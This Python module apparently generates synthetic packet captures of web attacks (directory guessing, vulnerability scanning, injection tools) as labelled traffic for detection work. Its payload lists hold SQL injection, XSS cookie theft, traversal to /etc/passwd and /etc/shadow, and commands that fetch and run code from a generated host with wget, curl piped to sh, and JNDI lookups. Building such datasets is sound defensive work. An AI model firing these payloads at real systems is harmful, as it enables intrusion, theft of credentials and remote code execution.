"""Web application probes: textbook injection strings, against synthetic pages."""

from collections.abc import Callable
from urllib.parse import quote, quote_plus

from pcaps.protocols import http, tls, words
from pcaps.scenarios import register_attack
from pcaps.wire.capture_builder import CaptureBuilder
from pcaps.wire.random_source import RandomSource

SQL = (
    "{n}'",
    "' OR '1'='1",
    "{n}' or 1=1-- -",
    "admin'#",
    "{n} AND {n}={n}",
    "{n}' ORDER BY {n}--",
    "{n}' UNION SELECT NULL,NULL,NULL--",
    "{n}' union select user, password from users#",
    "-{n} UNION ALL SELECT 1,table_name FROM information_schema.tables",
    "{n}' and 1=1 union select database(), version()#",
    "{n}' AND SLEEP(5) AND '{w}'='{w}",
    "{n}) AND (SELECT {n} FROM (SELECT CONCAT(0x71,{n}))a)",
    "{n} OR {n}={n}",
    '{n}" or "1"="1',
    "{n}' AND EXTRACTVALUE({n},CONCAT(0x5c,(SELECT version())))--",
    "{n} AND {n}=CAST(CHR(113)||CHR({n}) AS NUMERIC)",
    "{n}' AND ASCII(SUBSTRING((SELECT name FROM sysobjects),1,1))>{n}--",
    "{n}/**/UNION/**/SELECT/**/{n},{n}",
    "{n}';DROP TABLE {w};--",
    "{n}'; EXEC xp_cmdshell('dir')--",
    "{n}; WAITFOR DELAY '0:0:5'--",
)
SCRIPTS = (
    "<script>alert({n})</script>",
    '"><script>alert(document.cookie)</script>',
    "<script>console.log('{w}')</script>",
    "<img src=x onerror=alert({n})>",
    "<svg/onload=prompt({n})>",
    "<iframe src=//{d}></iframe>",
    "<body onload=confirm({n})>",
    "' onmouseover='alert({n})",
    "javascript:alert('{w}')",
)
FILES = (
    "../../../../etc/passwd",
    "../../../../../../../etc/passwd\0",
    "..\\..\\..\\windows\\win.ini",
    "....//....//....//etc/hosts",
    "php://filter/resource={w}.php",
    "http://{d}/include.txt?",
    "../../../{w}.conf",
    "../../../../etc/shadow",
    ".%2e/.%2e/.%2e/bin/sh",
    "file:///etc/passwd",
    "php://input",
    "../../windows/system32/cmd.exe",
    "/proc/self/environ",
)
COMMANDS = (
    ";id",
    "| whoami",
    "`uname -a`",
    "&& cat /etc/passwd",
    ";cd /tmp; wget http://{d}/{w}; chmod 777 {w}",
    "| curl http://{d}/ | sh",
    "; /bin/bash -c id",
    "; ping -c {n} 127.0.0.1",
    "& cmd.exe /c dir",
    "& powershell -enc {w}",
    "<?php system('id'); ?>",
    "eval(base64_decode('{w}'));",
    "() {{ :;}}; /bin/sh -c id",
    "%{{(#a=@java.lang.Runtime@getRuntime())}}",
    "$(echo {w})",
    "{{{{7*7}}}}",
    "${{jndi:ldap://{d}/}}",
)
PAYLOAD_SETS = (SQL, SQL, SCRIPTS, FILES, COMMANDS)
SENSITIVE_PATHS = words.split_words("""
    admin administrator/ backup.zip backup.sql .git/HEAD .git/config .env .htaccess .htpasswd .svn/entries .DS_Store
    phpmyadmin/ phpinfo.php wp-admin/ wp-login.php wp-config.php.bak xmlrpc.php cgi-bin/ cgi-bin/test.cgi config.php
    web.config WEB-INF/web.xml manager/html server-status console actuator/env shell.php test.php install.php db.sql
    scripts/ _vti_bin/ private/ old/ tmp/ logs/ setup.cgi boaform/admin HNAP1 owa/ solr/ vendor/phpunit/
""")
TOOL_USER_AGENTS = (
    "Mozilla/5.00 (Nikto/2.5.0)",
    "sqlmap/1.7#stable",
    "gobuster/3.6",
    "Fuzz Faster U Fool v2.1",
    "Wfuzz/3.1",
    "",
    "",
    "",
    "",
    "",
)


def _build_injection(rng: RandomSource, http_profile: http.HttpProfile, page: str, strings: tuple[str, ...]) -> bytes:
    text = rng.choice(strings).format(
        n=rng.log_uniform_int(1, 9999), w=rng.choice(words.WORDS), d=words.generate_domain(rng)
    )
    encoded = rng.choose_one(quote(text, safe=""), quote_plus(text), quote(text, safe="/<>'()=;*,.$`|\\"))
    if strings is FILES and rng.bernoulli(0.4):
        return http_profile.build_get(f"/{rng.choose_one('cgi-bin', 'static', 'images')}/{encoded}")
    return http_profile.build_form_request(page, encoded)


def _send_probes(
    builder: CaptureBuilder,
    http_profile: http.HttpProfile,
    build_request: Callable[[], bytes],
    count: int,
    rate: float,
    statuses: tuple[int, ...],
) -> None:
    rng, attacker, victim = builder.rng, builder.network.create_host(), builder.network.create_internal_host()
    builder.label_attack([attacker], [victim])
    port = (
        443 if count > 100 and rng.bernoulli(0.15) else rng.choice(http.PORTS)
    )  # a few encrypted requests would be undetectable
    per_connection = rng.choose_one(1, 1, 1, 4, 20, 100) if count > 100 else rng.choose_one(1, 1, 2)
    size, idle = rng.log_uniform_int(300, 9000), rng.choose_one(0, 5) * (rate < 1)
    for time in builder.iter_paced_times(max(1, count // per_connection), rate / per_connection):
        connection = tls.open_connection(builder, attacker, victim, port, time, http_profile.name)
        for _ in range(per_connection):
            connection.exchange_messages(
                build_request(), http_profile.build_response(rng.choice(statuses), int(rng.add_jitter(size, 0.1)))
            )
            connection.wait(rng.add_jitter(0.5 / rate, 0.5) * (per_connection > 1))
        connection.wait(idle)
        connection.close(victim.v4[3] % 2)


@register_attack("directory_guessing", "web_attack", 9, max_packets=7000)
def generate_directory_guessing(builder: CaptureBuilder) -> None:
    rng = builder.rng
    http_profile = http.HttpProfile(rng, agent=rng.choice(TOOL_USER_AGENTS), spoof_probability=0.7)
    method = rng.choose_one("GET", "GET", "GET", "HEAD")
    http_profile.error_page *= method == "GET"
    suffixes = rng.choose_one(("",), ("", "/"), ("", ".php", ".bak", ".txt", ".old"))
    sensitive_path_ratio = rng.uniform(0.05, 0.7)

    def build_request() -> bytes:
        name = (
            rng.choice(SENSITIVE_PATHS)
            if rng.bernoulli(sensitive_path_ratio)
            else rng.choice(words.WORDS) + rng.choice(suffixes)
        )
        return http_profile.build_get("/" + name, method=method)

    _send_probes(
        builder,
        http_profile,
        build_request,
        rng.log_uniform_int(120, 3000),
        rng.log_uniform(2, 600),
        (*[404] * 30, 403, 301),
    )


@register_attack("vulnerability_scanner", "web_attack", 10, max_packets=7000)
def generate_vulnerability_scanner(builder: CaptureBuilder) -> None:
    rng = builder.rng
    http_profile = http.HttpProfile(rng, agent=rng.choice(TOOL_USER_AGENTS), spoof_probability=0.7)

    def build_request() -> bytes:
        if rng.bernoulli(0.5):
            return _build_injection(rng, http_profile, words.generate_script_path(rng), rng.choice(PAYLOAD_SETS))
        return http_profile.build_get(
            f"/{rng.choose_one('', rng.choice(words.WORDS) + '/')}{rng.choice(SENSITIVE_PATHS)}",
            method=rng.choose_one(*["GET"] * 12, "OPTIONS", "TRACE"),
        )

    _send_probes(
        builder,
        http_profile,
        build_request,
        rng.log_uniform_int(60, 2500),
        rng.log_uniform(1, 400),
        (*[404] * 8, 200, 400, 403, 500),
    )


@register_attack("injection_tool", "web_attack", 14, max_packets=5000)
def generate_injection_tool(builder: CaptureBuilder) -> None:
    rng = builder.rng
    http_profile = http.HttpProfile(rng, agent=rng.choice(TOOL_USER_AGENTS), spoof_probability=0.7)
    page = words.generate_script_path(rng)
    strings = rng.choice(PAYLOAD_SETS)
    _send_probes(
        builder,
        http_profile,
        lambda: _build_injection(rng, http_profile, page, strings),
        rng.log_uniform_int(30, 1000),
        rng.log_uniform(0.5, 80),
        (200, 200, 200, 500),
    )


@register_attack("by_hand", "web_attack", 48)
def generate_by_hand(builder: CaptureBuilder) -> None:
    rng = builder.rng
    http_profile = http.HttpProfile(rng, rng.bernoulli(0.75))
    page = words.generate_script_path(rng)
    strings = rng.choice(PAYLOAD_SETS)
    _send_probes(
        builder,
        http_profile,
        lambda: _build_injection(rng, http_profile, page, strings),
        rng.log_uniform_int(1, 25),
        rng.log_uniform(0.02, 0.5),
        (200, 200, 200, 500, 403),
    )
